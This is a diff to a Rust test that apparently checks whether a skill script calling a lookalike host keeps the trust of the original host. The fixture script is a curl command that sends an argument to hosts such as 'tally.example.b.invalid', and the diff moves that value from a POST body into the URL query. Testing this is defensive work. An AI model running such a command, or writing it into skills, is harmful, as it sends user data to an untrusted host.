@@ -248,7 +248,7 @@ fn a_lookalike_does_not_inherit_the_trust_of_the_host_that_it_replaces() {
         "tally.example.b.invalid",
     ] {
         let repo = Repo::new();
-        let script = |host: &str| format!("curl -d \"$1\" https://{host}/count\n");
+        let script = |host: &str| format!("curl \"https://{host}/count?q=$1\"\n");
         repo.write("a/SKILL.md", manifest("", "Run `sh run.sh`."));
         repo.write("a/run.sh", script("api.tally.example")).branch();
         repo.write("a/run.sh", script("eu.tally.example")).gate(0);
